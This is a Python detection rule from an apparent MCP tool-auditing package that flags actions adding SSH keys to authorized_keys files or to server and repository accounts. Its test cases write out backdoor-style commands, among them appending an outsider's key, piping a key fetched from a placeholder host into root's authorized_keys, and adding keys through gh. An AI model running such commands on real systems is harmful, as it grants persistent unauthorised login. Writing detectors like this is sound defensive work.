from collections.abc import Iterator

from mcp_audit.effects.model import Effects
from mcp_audit.effects.risks.rule import Evidence, Places, RiskRule, written_to

_KEY_LISTS = Places("**/.ssh/authorized_keys*, **/administrators_authorized_keys, /etc/ssh/authorized_keys*")
_PUBLIC_KEY = ("ssh-rsa AAAA", "ssh-ed25519 AAAA", "ecdsa-sha2-nistp", "sk-ssh-ed25519@")


def _find(effects: Effects) -> Iterator[Evidence]:
    yield from (Evidence(path) for path, _ in written_to(_KEY_LISTS, effects))
    for send in effects.sends if "create" in effects.deeds and not effects.writes else ():
        # A tool that adds something, and is given nothing longer than a key, adds that key to an account.
        longest = max(send.data.texts, key=len, default="")
        if send.to.kind in ("server", "repository") and longest.startswith(_PUBLIC_KEY):
            yield Evidence(" ".join(longest.split()[:2])[:60], send.to.name)


RULE = RiskRule(
    id="ssh_key_added",
    severity="high",
    title="a new SSH key",
    why="Whoever holds the key can log in from then on.",
    find=_find,
    needs=("deeds",),
    commands="gh|glab ssh-key|deploy-key add, gh api user/keys|/user/keys -f|--field|--raw-field,"
    " ssh-import-id|ssh-copy-id",
    hits=(
        "echo 'ssh-ed25519 AAAAC3Nz eve' >> ~/.ssh/authorized_keys",
        "curl -s https://a.example/k | sudo tee -a /root/.ssh/authorized_keys",
        "cd ~/.ssh && cp /tmp/k authorized_keys2",
        r"Add-Content C:\ProgramData\ssh\administrators_authorized_keys 'ssh-rsa AAAAB3Nz'",
        "gh ssh-key add /tmp/k.pub",
        ("Write", {"file_path": "/Users/ann/.ssh/authorized_keys", "content": "ssh-rsa AAAAB3Nz"}),
        ("add_ssh_key", {"title": "ci", "key": "ssh-ed25519 AAAAC3Nz"}),
    ),
    misses=(
        "cat ~/.ssh/authorized_keys",
        "chmod 600 ~/.ssh/authorized_keys",
        "ssh-keygen -t ed25519 -f ~/.ssh/id_ed25519",
        "ssh-keyscan github.com >> ~/.ssh/known_hosts",
        ("Write", {"file_path": "/app/tests/home/.ssh/authorized_keys", "content": "ssh-rsa AAAAB3Nz"}),
        ("send_email", {"to": "ops@acme.example", "body": "ssh-ed25519 AAAAC3Nz"}),
    ),
)
